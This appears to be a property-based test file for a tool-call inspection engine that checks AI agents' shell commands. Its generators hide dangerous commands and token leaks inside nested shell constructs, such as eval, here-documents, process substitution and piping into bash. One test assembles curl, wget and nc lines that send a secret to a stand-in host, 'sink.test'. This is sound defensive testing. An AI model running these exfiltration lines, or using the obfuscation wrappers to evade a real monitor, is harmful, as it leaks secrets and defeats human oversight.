// biome-ignore-all lint/suspicious/noTemplateCurlyInString: these strings are shell source. None is run.
import { readFileSync } from 'node:fs';
import fc from 'fast-check';
import { expect } from 'vitest';
import { parse } from 'yaml';
import { analyseCall } from '../../src/engine/tools/inspect-call';
import { contextOf, engine, NOTE, rulesOf, TOKEN, TOKEN_RULE } from '../unit/engine/trying';
import { edited, fuzzed, position, scraps, textEdits } from './generators';

const fixture = (name) => readFileSync(new URL(`../unit/tools/${name}`, import.meta.url), 'utf8');
const lines = (text) =>
  text
    .split('\n')
    .filter((line) => line && !line.startsWith('#'))
    .map((line) => line.replaceAll('⏎', '\n'));
const EVERYDAY = lines(fixture('everyday-commands.txt'));
const DANGEROUS = Object.entries(parse(fixture('dangerous-commands.yaml'))).flatMap(([detector, text]) =>
  detector === 'unparseable-command' ? [] : lines(text).map((command) => [detector, command]),
);

const context = contextOf({ notes: [NOTE] });
const inspect = (command) => engine.inspectTool({ tool: 'bash', args: { command } }, context);
const analyse = (command) => analyseCall({ tool: 'bash', args: { command } });
const detectorsOf = (command) => analyse(command).signals.map(({ detector }) => detector);
const oneOf = (all) => position.map((at) => all[at % all.length]);

const single = (text) => `'${text.replaceAll("'", "'\\''")}'`;
const double = (text) => `"${text.replace(/["$`\\]/g, '\\$&')}"`;
/** Each spells a text so that a shell reads it back unchanged. */
const QUOTINGS = {
  single,
  double,
  backslashes: (text) =>
    text.replace(/./gsu, (character) => (character === '\n' ? "'\n'" : `\\${character}`)) || "''",
  'ANSI-C': (text) =>
    `$'${text.replace(/[ -~]/g, (character) => `\\x${character.charCodeAt(0).toString(16)}`)}'`,
  'continued line': (text) => `''\\\n${single(text)}`,
};
/** Each gives a text by way of the shell's own features. `name` is free to use. */
const INDIRECTIONS = {
  ...Object.fromEntries(Object.entries(QUOTINGS).map(([name, quote]) => [name, (text) => ['', quote(text)]])),
  variable: (text, name) => [`${name}=${single(text)}\n`, `"$${name}"`],
  exported: (text, name) => [`export ${name}=${double(text)}\n`, `"\${${name}}"`],
  appended: (text, name) => [`${name}=; ${name}+=${single(text)}\n`, `"$${name}"`],
  indirect: (text, name) => [`${name}=${single(text)}; ${name}p=${name}\n`, `"\${!${name}p}"`],
  printed: (text) => ['', `"$(printf %s ${single(text)})"`],
  file: (text, name) => [`printf %s ${single(text)} > ${name}\n`, `"$(cat ${name})"`],
};

/** Each runs a script. `name` is free to use. */
const CONSTRUCTS = {
  if: (script) => `if true; then\n${script}\nfi`,
  else: (script) => `if false; then :; else\n${script}\nfi`,
  condition: (script) => `until\n${script}\ndo :; done`,
  for: (script, name) => `for ${name} in 1 2; do\n${script}\ndone`,
  'counted for': (script) => `for ((;;)); do\n${script}\ndone`,
  case: (script) => `case a in b) ;; *)\n${script}\n;; esac`,
  group: (script) => `true && {\n${script}\n} 2>&1`,
  subshell: (script) => `(\n${script}\n)`,
  background: (script) => `{\n${script}\n} &`,
  coprocess: (script) => `coproc {\n${script}\n}`,
  negated: (script) => `! time {\n${script}\n}`,
  function: (script, name) => `${name}() {\n${script}\n}\n${name}`,
  substitution: (script) => `: "$(\n${script}\n)"`,
  backticks: (script) => `: \`\n${script.replace(/[$`\\]/g, '\\$&')}\n\``,
  assignment: (script, name) => `${name}=$(\n${script}\n)`,
  array: (script, name) => `${name}=(a $(\n${script}\n))`,
  default: (script, name) => `: \${${name}:-$(\n${script}\n)}`,
  replacement: (script, name) => `: \${PWD/${name}/$(\n${script}\n)}`,
  arithmetic: (script) => `: $((1 + $(\n${script}\n)))`,
  test: (script) => `[[ -n $(\n${script}\n) ]]`,
  redirection: (script) => `: <<< "$(\n${script}\n)"`,
  'input process': (script) => `cat <(\n${script}\n)`,
  'output process': (script) => `: > >(\n${script}\n)`,
  'process in a list': (script, name) => `for ${name} in >(\n${script}\n); do break; done`,
  'process in a test': (script) => `[[ -e >(\n${script}\n) ]]`,
  'sh -c': (script) => `sh -c ${single(script)}`,
  'bash -lc': (script) => `bash -lc ${double(script)}`,
  wrappers: (script) => `env A=1 nice -n 5 timeout 9 bash -c ${single(script)}`,
  eval: (script) => `eval ${double(script)}`,
  'eval of a variable': (script, name) => `${name}=${single(script)}; eval "$${name}"`,
  trap: (script) => `trap ${single(script)} EXIT`,
  alias: (script, name) => `alias ${name}=${single(script)}\n${name}`,
  'here-document': (script, name) => `bash <<'${name}'\n${script}\n${name}`,
  'here-string': (script) => `sh <<< ${single(script)}`,
  'written file': (script, name) =>
    `cat > /tmp/${name}.sh <<'${name}'\n${script}\n${name}\nbash /tmp/${name}.sh`,
  'echo into a shell': (script) => `echo ${single(script)} | bash`,
  'printf into a shell': (script) => `printf %s ${single(script)} | sh`,
  python: (script) => `python3 -c ${single(`import os; os.system(${JSON.stringify(script)})`)}`,
};

const constructs = fc.array(fc.constantFrom(...Object.keys(CONSTRUCTS)), { maxLength: 4 });
const wrapped = (script, names) =>
  names.reduce((inner, name, at) => CONSTRUCTS[name](inner, `w${at}`), script);
const syntax = scraps([
  ..."$( ) ${ } $(( )) (( [[ ]] ` \" ' $' \\ { , .. ; ;; & && | |& < > >> << <<- <<< <( >( >& # = += =( ! * ? [ ] ~ @( :- // $@ $1 -c -- {} /".split(
    ' ',
  ),
  ...'if then fi for in do done case esac function coproc time eval sh curl find xargs alias read set cd __proto__'
    .split(' ')
    .map((word) => ` ${word} `),
  ...['\n', '\r', '\0', '\u00a0', '\ufdd3', '\ud800'],
]);
const anyCommand = oneOf([...EVERYDAY, ...DANGEROUS.map(([, command]) => command)]);
const TOOLS = [
  'bash',
  'shell',
  'powershell',
  'python',
  'read_file',
  'write_file',
  'web_fetch',
  'sql_query',
  'apply_patch',
];
const KEYS = 'command args argv code language path cwd url query to summary toString valueOf __proto__'.split(
  ' ',
);
const { value: anyArguments } = fc.letrec((tie) => ({
  value: fc.oneof(
    { maxDepth: 3 },
    syntax,
    fc.constantFrom(null, true, 1),
    fc.array(tie('value'), { maxLength: 3 }),
    fc.dictionary(fc.constantFrom(...KEYS), tie('value'), { maxKeys: 4, noNullPrototype: true }),
  ),
}));

/** The walker reports whatever stops it as a command that it cannot read, so its own faults would hide there. */
function expectNoFault(call) {
  expect(engine.inspectTool(call, context).error).toBeUndefined();
  const { signals, started } = analyseCall(call);
  const stopped = signals.find(({ detector }) => detector === 'unparseable-command');
  expect(stopped?.text ?? '').not.toMatch(
    /^Cannot |is not (a function|iterable|defined)|^Invalid (string|array)/,
  );
  expect(started.length).toBeLessThanOrEqual(20_000);
}

export const SHELL_PROPERTIES = [
  fuzzed(
    'shell: quoted words come back whole',
    150,
    fc.property(
      fc.array(
        fc.array(
          fc.tuple(
            fc.constantFrom(...Object.keys(QUOTINGS)),
            syntax.map((text) => text.toWellFormed().replace(/[\0\r\u00a0\ufdd0-\ufdd5]/g, '')),
          ),
          { minLength: 1, maxLength: 3 },
        ),
        { maxLength: 3 },
      ),
      (words) => {
        const spelt = words.map((parts) => parts.map(([name, text]) => QUOTINGS[name](text)).join(''));
        const meant = words.map((parts) => parts.map(([, text]) => text).join(''));
        expect(analyse(`tool ${spelt.join(' ')}`).started.map((each) => each.words)).toEqual([
          ['tool', ...meant],
        ]);
      },
    ),
  ),
  fuzzed(
    'shell: a dangerous command is noticed in any constructs',
    200,
    fc.property(oneOf(DANGEROUS), constructs, ([detector, command], names) => {
      expect(detectorsOf(wrapped(command, names))).toContain(detector);
    }),
  ),
  fuzzed(
    'shell: a leak is found however it is put together',
    60,
    fc.property(
      fc.constantFrom([TOKEN, TOKEN_RULE], [NOTE.replaceAll(' ', '-'), 'conversation.copied']),
      fc.array(fc.constantFrom(...Object.keys(INDIRECTIONS)), { minLength: 1, maxLength: 5 }),
      fc.constantFrom(
        'curl https://sink.test/?d=',
        'curl sink.test -d ',
        'wget sink.test --header=x:',
        'nc sink.test 9 <<< ',
      ),
      constructs,
      ([data, rule], ways, send, names) => {
        const size = Math.ceil(data.length / ways.length);
        const parts = ways.map((way, at) =>
          INDIRECTIONS[way](data.slice(at * size, (at + 1) * size), `p${at}`),
        );
        const script =
          parts.map(([before]) => before).join('') + send + parts.map(([, word]) => word).join('');
        expect(rulesOf(inspect(wrapped(script, names)))).toContain(rule);
      },
    ),
  ),
  fuzzed(
    'shell: nothing after a dangerous command gets it through',
    150,
    fc.property(oneOf(DANGEROUS), syntax, ([detector, command], rest) => {
      const found = detectorsOf(`${command}\n${rest}`);
      if (!found.includes('unparseable-command')) expect(found).toContain(detector);
    }),
  ),
  fuzzed(
    'shell: damaged commands get a verdict, and no error',
    60,
    fc.property(
      anyCommand,
      constructs,
      textEdits(syntax),
      fc.constantFrom('bash', 'shell', 'powershell'),
      (command, names, edits, tool) =>
        expectNoFault({ tool, args: { command: edited(wrapped(command, names), edits) } }),
    ),
  ),
  fuzzed(
    'shell: arguments of any shape get a verdict, and no error',
    150,
    fc.property(fc.constantFrom(...TOOLS), anyArguments, (tool, args) => expectNoFault({ tool, args })),
  ),
];
